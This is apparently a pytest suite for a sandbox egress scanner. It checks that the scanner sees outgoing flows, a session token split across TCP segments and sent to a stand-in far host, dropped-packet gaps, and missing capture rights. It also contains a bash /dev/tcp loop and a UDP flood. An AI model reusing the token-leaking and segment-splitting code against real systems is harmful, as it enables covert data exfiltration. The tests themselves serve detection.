"""Captures of real traffic: with --watch, and in files that tcpdump wrote."""

import os
import signal
import subprocess

import pytest
from engines import wait_until
from hosts import CONTROL, FAR, OWN, RESOLVER, SILENT, destinations, shell, within
from sandboxes import children
from support import BINARY, TOKEN, Outcome, Report, report, token

TRAFFIC = f"""
import contextlib, socket, ssl, threading, time
def talk():
    with socket.create_connection(("control.test", 80)) as plain:
        plain.sendall(b"GET /{TOKEN} HTTP/1.1\\r\\nHost: control.test\\r\\n\\r\\n")
    with socket.create_connection(("{FAR}", 443)) as plain, contextlib.suppress(OSError):
        plain.settimeout(0.05)
        ssl.create_default_context().wrap_socket(plain, server_hostname="paste.test")
    with socket.create_connection(("{FAR}", 80)) as plain:
        plain.setsockopt(socket.IPPROTO_TCP, socket.TCP_NODELAY, 1)
        for piece in pieces:
            plain.sendall(piece.encode())
    socket.socket(type=socket.SOCK_DGRAM).sendto(b"hello", ("{SILENT}", 9))
def keep_talking():
    while True:
        talk(), time.sleep(0.1)
"""


@pytest.fixture
def talker(world, plugged):
    sandbox = plugged()
    world.dnsmasq(f"--host-record=control.test,{CONTROL}", "--local=/test/")
    for host, port in [(CONTROL, 80), (FAR, 443), (FAR, 80)]:
        world.server(host, port)
    sandbox.run(TRAFFIC)
    return sandbox


def check_traffic(got, secret):
    assert destinations(got, "egress-observed") == [f"{FAR}:80", "paste.test:443"]
    assert destinations(got, "egress-attempted") == [f"{SILENT}:9"]
    assert destinations(got, "secret-on-wire") == [f"{FAR}:80"]
    allowed = {
        one["destination"] for one in got["network"]["outgoing"] if one["standing"] == "allowed"
    }
    assert allowed == {f"{RESOLVER}:53", "control.test:80"}
    assert got["gaps"] == [] and secret not in got.text


def test_a_watch_finds_flows_and_the_sessions_own_token_across_segments(talker):
    talker.run(
        f"pieces = 'x={TOKEN[:9]}', '{TOKEN[9:]}&'; threading.Thread(target=keep_talking).start()"
    )
    got = talker.audit(
        "--watch", "1", "--allow", "control.test:80", "--probe-timeout", "0.5", "--no-memory"
    )
    check_traffic(got, TOKEN)
    assert "SESSION_TOKEN" in got.findings("secret-on-wire")[0]["message"]


@pytest.mark.parametrize("link", [("-i", "eth0"), ("-i", "any"), ("-i", "any", "-y", "LINUX_SLL")])
def test_a_file_from_tcpdump_gives_the_same(world, talker, link):
    with world.recording(talker.pid, *link) as path:
        talker.run(f"pieces = 'x={token()[:9]}', '{token()[9:]}&'; talk()")
    check_traffic(report("--pcap", path, "--allow", "control.test:80"), token())


def test_replies_to_incoming_connections_and_the_audits_own_probes_are_no_egress(world, plugged):
    sandbox = plugged(default=False)
    world.canary(FAR, 443)
    sandbox.run(
        f"""
        import socket, threading
        listener = socket.create_server(("", 50000))
        def answer():
            while True:
                listener.accept()[0].sendall(b"{token()} ")
        threading.Thread(target=answer).start()
        """
    )
    caller = f"while sleep 0.1; do cat < /dev/tcp/{OWN}/50000 > /dev/null; done"
    world.spawn(within(world.pid, "bash", "-c", caller))
    got = sandbox.audit("--watch", "1", "--deny", f"{FAR}:443", policy="network: {allow: []}")

    assert got["network"]["outgoing"] == [] and got["network"]["capture"]["other_flows"] == 1
    assert got.status("secret-on-wire") == got.status("egress-observed") == "pass"


def test_dropped_packets_are_a_gap(world, plugged):
    """The scanner's worker is stopped for a while, and the kernel's buffer fills."""
    sandbox = plugged()
    command = [BINARY, "--pid", str(sandbox.pid), "--step=network-confinement", "--watch=2"]
    with subprocess.Popen(
        [*command, "--allow=198.18.0.0/16", "--format=json"], stdout=subprocess.PIPE, text=True
    ) as audit:
        wait_until(lambda: " 0003 " in shell(sandbox.pid, "cat /proc/net/packet"), "the capture")
        worker = children(audit.pid)[0]
        os.kill(worker, signal.SIGSTOP)
        sandbox.run(
            "import socket; flood = socket.socket(type=socket.SOCK_DGRAM)\n"
            "for _ in range(2000): flood.sendto(bytes(60000), ('127.0.0.1', 9))"
        )
        os.kill(worker, signal.SIGCONT)
        out = audit.communicate()[0]
    got = Report(Outcome(audit.returncode, out, ""))
    assert "the kernel dropped" in got.gaps("egress-attempted")


def test_a_watch_without_the_rights_is_unknown(plugged):
    sandbox = plugged(default=False, inside=True)
    got = sandbox.audit_self("--watch", "0.1", policy="network: {allow: []}")
    assert got.code == 3 and "CAP_NET_RAW" in got.gaps("secret-on-wire")
    assert {"egress-attempted", "egress-observed"} <= got.unknown
